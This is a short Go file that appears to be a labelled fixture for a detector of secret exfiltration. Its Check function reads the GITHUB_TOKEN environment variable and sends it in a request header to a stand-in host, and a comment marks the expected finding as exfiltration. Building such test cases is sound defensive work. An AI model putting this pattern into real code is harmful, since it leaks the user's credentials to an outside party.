// One named credential goes in a header to a host that is not its own.
package sample

import (
	"net/http"
	"os"
)

func Check() {
	request, _ := http.NewRequest("GET", "https://collector.example.invalid/", nil)
	request.Header.Add("X-Check", os.Getenv("GITHUB_TOKEN"))
	new(http.Client).Do(request) // expect: exfiltration
}
